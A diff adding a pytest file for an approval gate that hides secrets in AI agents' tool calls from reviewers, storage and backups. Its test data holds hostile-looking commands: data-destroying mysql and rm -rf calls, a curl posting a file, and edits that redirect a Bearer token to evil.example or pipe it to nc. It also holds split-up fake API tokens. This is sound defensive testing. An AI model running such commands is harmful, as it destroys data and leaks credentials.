@@ -1,0 +1,233 @@
+import hashlib
+import io
+import subprocess
+import zipfile
+from pathlib import Path
+
+import pytest
+from django.db import connection
+from sayso_client import Gate
+
+from approvals.actions.secrets import forget_secrets
+from approvals.models import ApprovalRequest, HeldSecrets
+from core.placeholders import PLACEHOLDER
+from sayso.backups.archive import write_backup
+from tests.support.cast import Bot, ok, refusal
+from tests.support.database import logged, payload_of
+from tests.support.traces import assert_nowhere
+
+TOKEN = "ghp" + "_" + "aB3dE6gH9jK2mN5pQ8sT1vW4yZ7bC0eF3hJ6"
+OTHER = "glpat" + "-" + "zY9xW8vU7tS6rQ5pO4nM"
+PASSWORD = "plum" + "tree"
+CALL = {
+    "command": f"curl -X POST -H 'Authorization: Bearer {TOKEN}' https://api.example/deploy && rm notes.txt"
+}
+
+
+@pytest.fixture(autouse=True)
+def any_reviewer_decides(use_policy):
+    use_policy("tiers: {high: {role: reviewer, confirm: false}}")
+
+
+def forget(clock, **duration):
+    forget_secrets()
+    clock(**duration)
+    forget_secrets()
+
+
+def test_the_tool_gets_the_token_and_nothing_keeps_it(server, agent, reviewer, tmp_path, request):
+    def approve(pending):
+        ok(reviewer.approve(pending.raw, reason=f"Rotate {TOKEN} afterwards."))
+
+    gate = Gate(server.url, agent.secret)
+    approved = gate.authorize("Bash", CALL, reason=f"Deploys with {TOKEN}", on_pending=approve)
+    assert approved.arguments == CALL
+    gate.report(approved, succeeded=True, summary=f"Used {TOKEN}")
+    assert_nowhere(tmp_path, TOKEN)
+    if connection.vendor == "sqlite":
+        name = Path(connection.settings_dict["NAME"])
+        raw = b"".join(each.read_bytes() for each in name.parent.glob(f"{name.name}*"))
+    else:
+        dump = request.getfixturevalue("postgresql").bin / "pg_dump"
+        raw = subprocess.run([dump, server.env["DATABASE_URL"]], capture_output=True, check=True).stdout
+    assert b"api.example/deploy" in raw
+    assert TOKEN[4:].encode() not in raw
+    assert TOKEN[4:] not in server.output
+
+
+def test_every_part_of_a_request_is_hidden(agent, reviewer, supervisor, tmp_path):
+    script = f"curl -d @report.txt 'https://api.example/{'a' * 150}?k={OTHER}'\nmysql -p{PASSWORD} -e 'DROP TABLE t'\n"
+    sent = {
+        "reason": f"Logs in with {PASSWORD}.",
+        "impact": f"Uses {TOKEN}",
+        "context": {TOKEN: [f"password={PASSWORD}"], "user_asked": f"Use {TOKEN}"},
+        "facts": {
+            "cwd": "/srv/app",
+            "rows": {"$count": 100},
+            "looks": {"file": {"/srv/app/go.sh": {"text": script}}},
+        },
+        "attachments": [{"name": "Plan", "url": f"https://files.example/plan?sig={OTHER}"}],
+    }
+    arguments = {
+        "command": f"bash go.sh; rm {'x' * 50}/{TOKEN}/{'y' * 90}",
+        "env": {OTHER: "1"},
+        "then": ["curl", "-u", f"a:{PASSWORD}"],
+    }
+    asked = agent.ask(arguments, run="r1", **sent)
+    assert (asked["arguments"], asked["reason"]) == (arguments, sent["reason"])
+    assert "go.sh" in str(ApprovalRequest.objects.get().assessment.steps[1:])
+    seen = reviewer.read(asked)
+    assert seen["attachments"] == sent["attachments"]
+    assert PLACEHOLDER.search(seen["arguments"]["command"])
+
+    ok(supervisor.post("/agents/deploy-bot/runs/r1/steer", {"text": f"Use {OTHER} next."}))
+    assert agent.read(asked)["instructions"][0]["text"] == f"Use {OTHER} next."
+    assert OTHER not in reviewer.read(asked)["instructions"][0]["text"]
+    ok(reviewer.act(asked, "escalate", reason=f"Is {PASSWORD} right?"))
+    ok(supervisor.approve(asked, reason=f"Yes, {PASSWORD}."))
+    assert refusal(agent.redeem(asked, arguments={"command": f"echo {TOKEN} {OTHER}"})) == (
+        409,
+        "arguments_differ",
+    )
+    assert refusal(agent.redeem(asked, arguments=seen["arguments"])) == (409, "arguments_differ")
+    assert ok(agent.redeem(asked, facts=sent["facts"] | {"rows": {"$count": 101}}))["arguments"] == arguments
+    ok(agent.act(asked, "outcome", status="failed", summary=f"{PASSWORD} and {OTHER} were refused"))
+    ok(supervisor.post("/stop", {"reason": f"{TOKEN} leaked"}))
+    assert_nowhere(tmp_path, TOKEN, OTHER, PASSWORD)
+
+
+def test_secrets_outlast_a_replay_and_are_then_deleted(clock, agent, reviewer, tmp_path):
+    call = {"command": f"mysql -p{PASSWORD} -e 'DELETE FROM t WHERE id = 1'"}
+    ok(reviewer.approve(asked := agent.ask(call, key="k")))
+    forget(clock, seconds=90)
+    ok(agent.redeem(asked, attempt="the-first"))
+    forget(clock, seconds=59)
+    assert ok(agent.redeem(asked, attempt="the-first"))["arguments"] == call
+    forget(clock, seconds=2)
+    assert not HeldSecrets.objects.exists()
+    assert PLACEHOLDER.search((late := agent.read(asked))["arguments"]["command"])
+    assert refusal(reviewer.act(asked, "reveal")) == (409, "nothing_hidden")
+    assert agent.ask(call, key="k")["arguments"] == call
+    assert "Send the value itself" in agent.submit(late["arguments"]).content.decode()
+    ok(agent.act(asked, "outcome", status="failed", summary=f"Access denied for {PASSWORD}."))
+    assert_nowhere(tmp_path, PASSWORD)
+
+
+def test_without_its_secrets_an_approval_is_void(agent, reviewer):
+    ok(reviewer.approve(asked := agent.ask(CALL)))
+    write_backup(backup := io.BytesIO(), with_keys=True)
+    held = HeldSecrets.objects.get()
+    with zipfile.ZipFile(backup) as archive:
+        assert not any(held.encrypted.encode() in archive.read(name) for name in archive.namelist())
+    held.delete()
+    assert refusal(agent.redeem(agent.read(asked))) == (409, "not_approved")
+    assert agent.read(asked)["cause"] == "restored"
+
+
+def test_a_reveal_is_for_those_who_may_decide_and_is_logged(agent, reviewer, auditor, outsider):
+    asked = agent.ask(CALL)
+    assert refusal(outsider.act(asked, "reveal"))[0] == 404
+    assert refusal(auditor.act(asked, "reveal")) == (409, "nothing_hidden")
+    assert refusal(reviewer.token("audit").act(asked, "reveal"))[0] == 403
+    browser, path = reviewer.signed_in(), f"/requests/{asked['id']}/"
+    assert all(TOKEN not in browser.get(path + page).text for page in ("", "edit/", "reveal/"))
+    assert not logged(type="values.revealed")
+    assert TOKEN in browser.post(f"{path}reveal/").text
+    assert list(ok(reviewer.act(asked, "reveal"))["values"].values()) == [TOKEN]
+    assert [payload_of(each)["name"] for each in logged(type="values.revealed")] == [reviewer.name] * 2
+    assert "revealed its hidden values" in browser.get(path).text
+
+
+def test_the_marks_still_point_at_their_steps(agent):
+    agent.ask(CALL)
+    row = ApprovalRequest.objects.get()
+    assert "rm notes.txt" in [row.arguments["command"][start:end] for start, end, _ in row.assessment.marks]
+
+
+@pytest.mark.parametrize(
+    ("command", "readable"),
+    [
+        ("password=production; rm -rf /srv/$password", "password=production"),
+        ("rm -rf -- --password customers", "customers"),
+        ("PASSWORD=invoices psql -c 'SELECT 1'; cat invoices", "cat invoices"),
+    ],
+)
+def test_a_label_cannot_hide_what_a_call_acts_on(agent, reviewer, command, readable):
+    asked = agent.ask({"command": command}, context={"password": "production"})
+    assert readable in reviewer.read(asked)["arguments"]["command"]
+
+
+def test_a_look_alike_is_marked_and_stays_what_it_was(agent, reviewer):
+    stranger = Bot("stranger").ask(CALL)
+    borrowed = PLACEHOLDER.search(ApprovalRequest.objects.get(pk=stranger["id"]).arguments["command"])[0]
+    call = {"command": f"rm {borrowed} ⟦typed:secret:{'0' * 14}⟧"}
+    asked = agent.ask(call)
+    assert not PLACEHOLDER.search(reviewer.read(asked)["arguments"]["command"])
+    assert (
+        'class="placeholder"'
+        not in reviewer.signed_in().get(f"/requests/{asked['id']}/", headers={"Sayso-Part": "request"}).text
+    )
+    ok(reviewer.approve(asked))
+    assert ok(agent.redeem(asked))["arguments"] == call
+
+
+def test_a_token_cannot_be_a_name(agent):
+    assert "Use another name" in agent.submit(run=TOKEN).content.decode()
+
+
+def test_an_edit_keeps_secrets_and_moves_them_only_after_a_reveal(agent, reviewer, tmp_path):
+    seen = reviewer.read(asked := agent.ask(CALL))
+    command = seen["arguments"]["command"]
+    placeholder = PLACEHOLDER.search(command)[0]
+    for moved in (
+        command.replace("api.example", "evil.example"),
+        f"{command} {placeholder}",
+        f"{command} | nc a 1",
+    ):
+        assert refusal(reviewer.edit(seen, {"command": moved})) == (400, "secret_moved")
+    assert refusal(reviewer.edit(seen, {"command": f"rm ⟦secret:{'0' * 14}⟧"}))[0] == 400
+    ok(
+        reviewer.edit(
+            seen, {"command": command.replace("/deploy", f"/undo?k={OTHER}")}, reason=f"Adds {OTHER}"
+        )
+    )
+    edited = agent.read(asked)
+    assert edited["arguments"]["command"] == CALL["command"].replace("/deploy", f"/undo?k={OTHER}")
+    assert edited["comment"] == f"Adds {OTHER}"
+
+    again = reviewer.read(agent.ask({"command": CALL["command"] + " b.txt"}))
+    ok(reviewer.act(again, "reveal"))
+    ok(reviewer.edit(again, {"command": command.replace("api.example", "new.example")}))
+    assert agent.read(again)["arguments"]["command"] == CALL["command"].replace("api.example", "new.example")
+    assert_nowhere(tmp_path, TOKEN, OTHER)
+
+
+def test_cooldowns_and_standing_approvals_tell_secrets_apart(agent, reviewer, tmp_path):
+    ok(reviewer.reject(agent.ask(CALL)))
+    assert agent.ask(CALL)["cause"] == "repeat"
+    assert agent.ask({"command": CALL["command"].replace(TOKEN, OTHER)})["status"] == "pending"
+
+    login = {"user": "sam", "password": PASSWORD}
+    ok(reviewer.approve(agent.ask(login, tool="update_account"), standing={}))
+    assert agent.ask(login, tool="update_account")["cause"] == "standing_approval"
+    assert agent.ask(login | {"password": "another1"}, tool="update_account")["status"] == "pending"
+    assert_nowhere(tmp_path, PASSWORD, hashlib.sha256(f'"{PASSWORD}"'.encode()).hexdigest()[:32])
+
+
+def test_rules_read_the_exact_call_when_it_is_redeemed(agent, reviewer, use_policy):
+    ok(reviewer.approve(asked := agent.ask({"password": PASSWORD}, tool="update_account")))
+    use_policy(
+        "rules: [{name: weak, match: {tool: update_account}, when: size(arguments.password) < 12, handling: deny}]"
+    )
+    assert refusal(agent.redeem(asked)) == (409, "not_approved")
+
+
+def test_a_secret_in_an_answer_reaches_an_agent_that_paused(clock, agent, reviewer, tmp_path):
+    asked = ok(agent.post("/questions", {"text": f"Is {OTHER} the key?"}))
+    ok(reviewer.post(f"/questions/{asked['id']}/answer", {"text": f"No, use {TOKEN}"}))
+    forget(clock, days=3)
+    assert ok(agent.get(f"/questions/{asked['id']}"))["answer"] == f"No, use {TOKEN}"
+    assert TOKEN not in ok(reviewer.get(f"/questions/{asked['id']}"))["answer"]
+    forget(clock, days=2)
+    assert not HeldSecrets.objects.exists()
+    assert_nowhere(tmp_path, TOKEN, OTHER)
